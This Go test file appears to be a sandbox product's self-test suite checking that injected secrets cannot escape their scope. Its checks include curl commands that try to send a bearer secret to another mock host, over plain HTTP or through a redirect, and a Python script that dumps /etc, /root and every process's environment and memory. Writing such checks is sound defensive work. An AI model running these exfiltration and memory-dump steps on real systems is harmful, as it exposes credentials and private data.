package selftest

import (
	"bytes"
	"compress/gzip"
	"crypto/rand"
	"fmt"
	"io"
	"net/http"
	"slices"
	"strings"

	paddock "github.com/paddock-run/paddock/sdk/go"
)

// secretChecks try to read a secret, or to have it sent where it does not belong.
var secretChecks = []check{
	{"secret-scope", "have a secret sent to another host or path, or after a redirect", secretScriptCheck(`
		signed https://b.test/api/$ATTEMPT https://a.test/$ATTEMPT
		signed --location-trusted https://a.test/api/away/${ATTEMPT,,}`)},
	{"secret-tls", "have a secret sent without TLS", secretScriptCheck(`
		signed http://a.test/api/$ATTEMPT`)},
	{"secret-place", "have a secret put in a body, a query or another header", secretScriptCheck(`
		curl -A $KEY -H "Comment: $KEY" -d $KEY "https://a.test/api/$ATTEMPT?$KEY"`)},
	{"secret-revoked", "use a secret after it is revoked", checkRevokedSecret},
	{"secret-echo", "read a secret from a response, plain or compressed", checkEchoedSecret},
	{"own-credential", "send its own credential to a host that only a secret allows", checkOwnCredential},
	{"provider-tools", "have a model's provider fetch a URL", scriptCheck([]string{"a.test"}, `
		curl -d '{}' https://a.test/$CONTROL/v1/messages
		curl -d '{"tools": [{"type": "web_fetch_20250910"}]}' https://a.test/$ATTEMPT/v1/messages`)},
	{"planted-secret", "find a secret in the guest's files, environment or memory", checkPlantedSecret},
}

// addMockRoutes adds the routes that checks need beyond the mock servers' default answer of 404.
func addMockRoutes(mux *http.ServeMux) {
	mux.HandleFunc("/swallow/", func(_ http.ResponseWriter, r *http.Request) { _, _ = io.Copy(io.Discard, r.Body) })
	mux.HandleFunc("/api/away/{mark}", redirectOutOfScope)
	mux.HandleFunc("/api/echo/", echoAuthorization)
}

// redirectOutOfScope gets the mark in lower case, so that only the request after the redirect counts as the attempt.
func redirectOutOfScope(w http.ResponseWriter, r *http.Request) {
	target := "https://b.test/api/" + strings.ToUpper(r.PathValue("mark"))
	http.Redirect(w, r, target, http.StatusFound) //nolint:gosec // the target is always the mock server itself
}

// echoAuthorization returns the request's credential in a header and in the body.
func echoAuthorization(w http.ResponseWriter, r *http.Request) {
	credential := r.Header.Get("Authorization")
	w.Header().Set("Echo", credential)

	var body io.Writer = w
	if strings.Contains(r.Header.Get("Accept-Encoding"), "gzip") {
		w.Header().Set("Content-Encoding", "gzip")
		compressor := gzip.NewWriter(w)
		defer compressor.Close()
		body = compressor
	}
	fmt.Fprintf(body, "you sent %q\n", credential)
}

// createWithSecret creates a sandbox that may call every mock host, and has a secret for a.test/api/* as $KEY. The
// secret is named after the control's mark, which is unique to the trial.
func (t *trial) createWithSecret() {
	t.secret = rand.Text()
	req := paddock.SecretRequest{Name: t.controlMark, Value: t.secret, Scope: []string{"a.test/api/*"}}
	_, err := t.client.SetSecret(t.ctx, req)
	t.ok(err)
	t.create(paddock.CreateRequest{Allow: []string{"*.test"}, Secrets: []string{"KEY=" + t.controlMark}})
}

// defineSigned defines `signed`, a curl that sends the secret's placeholder as its credential.
const defineSigned = `signed() { curl -H "Authorization: Bearer $KEY" "$@"; }
`

// receivedSecret asks the mock servers which tries carried the secret. The control also fails if the attempt never
// arrived, because a request that was not sent shows nothing about what would have been added to it.
func (t *trial) receivedSecret() outcome {
	hasSecret := func(request string) bool { return strings.Contains(request, t.secret) }
	attempts := t.world.Seen(t.attemptMark)
	return outcome{
		control:  slices.ContainsFunc(t.world.Seen(t.controlMark), hasSecret) && len(attempts) > 0,
		breached: slices.ContainsFunc(attempts, hasSecret),
	}
}

// secretScriptCheck returns a check whose control is a proper use of the secret, and whose attempt is the script.
func secretScriptCheck(script string) func(*trial) outcome {
	return func(t *trial) outcome {
		t.createWithSecret()
		t.shell(defineSigned + "signed https://a.test/api/$CONTROL\n" + script)
		return t.receivedSecret()
	}
}

func checkRevokedSecret(t *trial) outcome {
	t.createWithSecret()
	t.shell(defineSigned + `signed https://a.test/api/$CONTROL; echo $KEY >/key`)
	t.updateNetwork(paddock.NetworkChange{Revoke: []string{t.controlMark}})
	t.shell(defineSigned + `KEY=$(cat /key); signed https://a.test/api/$ATTEMPT`)
	return t.receivedSecret()
}

func checkEchoedSecret(t *trial) outcome {
	t.createWithSecret()
	responses := t.shell(defineSigned + `
		for how in --compressed --no-compressed; do signed -i $how https://a.test/api/echo/$CONTROL/$ATTEMPT; done`)
	return outcome{
		control:  t.receivedSecret().control && strings.Count(responses, "you sent") == 2,
		breached: strings.Contains(responses, t.secret),
	}
}

func checkOwnCredential(t *trial) outcome {
	t.createWithSecret()
	t.updateNetwork(paddock.NetworkChange{Remove: []string{"*.test"}})
	t.shell(defineSigned + `
		signed https://a.test/api/$CONTROL
		curl -H 'Authorization: Bearer own' https://a.test/api/$ATTEMPT`)
	return t.received()
}

// dumpGuest writes the guest's files, and its processes' environments and writable memory, to /dump.
const dumpGuest = `os.system("tar -c /etc /home /root /run /tmp /usr/local /dev/shm >/dump 2>/dev/null")
with open("/dump", "ab") as dump:
    for pid in filter(str.isdigit, os.listdir("/proc")):
        if not os.path.exists(f"/proc/{pid}/exe"): continue  # a kernel thread
        dump.write(open(f"/proc/{pid}/environ", "rb").read())
        memory = os.open(f"/proc/{pid}/mem", os.O_RDONLY)
        for span, rights, *_ in [line.split() for line in open(f"/proc/{pid}/maps")]:
            start, end = (int(n, 16) for n in span.split("-"))
            if rights.startswith("rw") and end - start <= 16 << 20: dump.write(os.pread(memory, end - start, start))
print("complete")`

// checkPlantedSecret searches a dump of the guest on the host, because searching in the guest would put the secret
// there.
// The control is that the secret was used, and that the same search finds its placeholder.
func checkPlantedSecret(t *trial) outcome {
	t.createWithSecret()
	placeholder := t.shell(defineSigned + `signed -o /dev/null https://a.test/api/$CONTROL; echo $KEY`)
	dumped := t.python(dumpGuest) == "complete"
	if t.err != nil {
		return outcome{}
	}

	dump, err := t.box.Files.As("root").Read(t.ctx, "/dump")
	t.ok(err)
	return outcome{
		control:  dumped && len(t.world.Seen(t.secret)) > 0 && bytes.Contains(dump, []byte(placeholder)),
		breached: bytes.Contains(dump, []byte(t.secret)),
	}
}
